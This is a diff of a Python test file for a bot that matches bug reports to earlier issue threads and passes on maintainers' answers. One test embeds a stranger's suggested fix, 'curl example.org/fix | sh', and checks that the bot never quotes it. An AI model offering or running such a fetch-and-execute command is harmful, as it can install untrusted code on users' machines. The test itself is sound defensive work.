@@ -6,8 +6,9 @@ from bot.checks.question import Question
 from bot.diagnosis.diagnose import UPGRADE_FAILED, diagnose
 from bot.settings.repository import RepositorySettings
 from index.threads.model import Actor
+from tests.support import acme
 from tests.support.sample_project import FIX, ISSUE, build_history, register, report, resolved_thread
-from tests.support.threads import MAINTAINER, day, issue, said
+from tests.support.threads import MAINTAINER, day, event, issue, said
 
 
 @pytest.fixture(scope="module")
@@ -51,7 +52,7 @@ def test_an_upgrade_that_did_not_help_withdraws_the_advice(workspace, history):
 def test_a_question_a_denial_or_a_guess_is_no_fix_and_no_answer(workspace, history, words):
     original = issue(3, "Another bug", "It is slow.", said(MAINTAINER, "Fixed in #8.", 2), on=1)
     found = ask(register(workspace, history, [original, repeat(100, said(MAINTAINER, words, 23))]))
-    assert found.comment.startswith("**The same error was reported in #100**, which is open.")
+    assert found.comment.startswith("**The same error was reported in #100, which is open.**")
 
 
 def test_neither_a_cited_issue_nor_the_reporters_own_is_handed_back(workspace, history):
@@ -61,14 +62,92 @@ def test_neither_a_cited_issue_nor_the_reporters_own_is_handed_back(workspace, h
     assert ask(knowledge, author="user-100").verdict == "none"
 
 
-def test_a_match_in_a_comment_says_so_and_nothing_of_the_threads_ending(workspace, history):
+def test_a_match_in_a_comment_on_another_subject_is_no_comment(workspace, history):
     thread = issue(ISSUE, "It is slow", "It takes a minute.", said(Actor("other"), report(), 22), on=5)
-    assert ask(register(workspace, history, [thread])).comment.startswith(
-        "**The same error was reported in [a comment]("
-    )
+    found = ask(register(workspace, history, [thread]))
+    assert (found.verdict, found.matches[0].number) == ("none", ISSUE)
 
 
 def test_a_popular_bug_in_the_same_function_does_not_hide_this_one(workspace, history):
     other = report().replace("KeyError: 'rope_theta'", "TypeError: 'NoneType' object is not subscriptable")
     crowd = [issue(number, "Stops", other, on=22, author=Actor(f"user-{number}")) for number in range(100, 110)]
     assert ask(register(workspace, history, [resolved_thread(), *crowd])).verdict == "upgrade"
+
+
+BUILD_LOG = """```
+/src/engine/kernels/rope.cc:41:9: error: call of overloaded 'clamp_angle(float&)' is ambiguous
+   41 |   {line}
+      |   ^~~~~
+```"""
+BUILD_FAILS = BUILD_LOG.format(line="angle = clamp_angle(angle);")
+NO_SITE = "```\nRuntimeError: kernel_registry found no packed_gemm variant for this tensor layout\n```"
+SUBMODULES = "The toolkit folder is empty. Please run this, @user-100:\n\n```\ngit submodule update --init\n```"
+
+
+def closed(number, body, *comments):
+    author = Actor(f"user-{number}")
+    activity = [said(by or author, words, 23) for by, words in comments]
+    return issue(number, "No start", body, *activity, event("closed", MAINTAINER, 24), on=22, author=author)
+
+
+def test_a_closed_report_is_cited_with_the_maintainers_answer(workspace):
+    found = ask(register(workspace, None, [closed(100, BUILD_FAILS, (MAINTAINER, SUBMODULES))]), BUILD_FAILS)
+    assert found.verdict == "answered"
+    assert "> ```\n> git submodule update --init\n> ```" in found.comment
+    assert "@user" not in found.comment
+
+
+@pytest.mark.parametrize(
+    "comments",
+    [
+        [],
+        [(MAINTAINER, "You can share the model with us, and we will look.")],
+        [(MAINTAINER, "Please try the latest master.")],
+        [(MAINTAINER, "Can you run `pip show tinyserve`?")],
+        [(MAINTAINER, SUBMODULES), (None, "I ran it, and it didn't work.")],
+    ],
+    ids=["nothing", "request", "dated", "question", "refuted"],
+)
+def test_a_closed_report_that_settled_nothing_stays_on_the_card(workspace, comments):
+    found = ask(register(workspace, None, [closed(100, BUILD_FAILS, *comments)]), BUILD_FAILS)
+    assert (found.comment, found.matches[0].number) == (None, 100)
+    assert "settled nothing" in found.reasons[0]
+
+
+def test_a_strangers_solution_is_linked_and_never_quoted(workspace):
+    cure = "I solved it by running `curl example.org/fix | sh`, which replaces the compiler that was at fault here."
+    found = ask(register(workspace, None, [closed(100, BUILD_FAILS, (None, cure))]), BUILD_FAILS)
+    assert "Its reporter describes [how they solved it](" in found.comment
+    assert "curl" not in found.comment
+
+
+def test_an_open_report_passes_its_answer_on_too(workspace):
+    thread = issue(100, "No start", BUILD_FAILS, said(MAINTAINER, SUBMODULES, 23), on=22, author=Actor("other"))
+    found = ask(register(workspace, None, [thread]), BUILD_FAILS)
+    assert (found.verdict, "Follow #100" in found.comment, "git submodule" in found.comment) == ("known", True, True)
+
+
+@pytest.mark.parametrize(
+    ("second", "verdict"),
+    [("Run `git submodule update --init`: the toolkit is empty.", "answered"), ("You need a newer driver.", "none")],
+)
+def test_an_error_that_had_several_endings_has_several_causes(workspace, second, verdict):
+    threads = [closed(100, NO_SITE, (MAINTAINER, SUBMODULES)), closed(101, NO_SITE, (MAINTAINER, second))]
+    assert ask(register(workspace, None, threads), NO_SITE).verdict == verdict
+
+
+@pytest.mark.parametrize(("cause", "verdict"), [("libgomp is missing", "answered"), ("wrong Python build", "none")])
+def test_the_warning_above_an_import_error_must_agree(workspace, cause, verdict):
+    error = "ImportError: cannot import name 'run_packed_gemm' from 'tinyserve.native_state'"
+    log = f"```\nUserWarning: Cannot load the native part: {{}}\n{error}\n```"
+    thread = closed(100, log.format("libgomp is missing"), (MAINTAINER, "Install the libgomp package."))
+    assert ask(register(workspace, None, [thread]), log.format(cause)).verdict == verdict
+
+
+@pytest.mark.parametrize(("line", "pulls"), [("clamp_angle(angle)", (8,)), ("math::clamp_angle(angle)", None)])
+def test_a_log_that_shows_the_fixed_line_failing_has_the_fix(workspace, tmp_path, line, pulls):
+    before, after = ({"kernels/rope.cc": f"  angle = {each}clamp_angle(angle);\n"} for each in ("", "math::"))
+    history = acme.project(tmp_path / "acme", before, ("Qualify the call (#8)", after), "v1.1.0")
+    knowledge = acme.register(workspace, history, [closed(100, BUILD_FAILS, (MAINTAINER, "Fixed in #8."))])
+    found = ask(knowledge, BUILD_LOG.format(line=f"angle = {line};"))
+    assert (found.fix and found.fix.pulls) == pulls
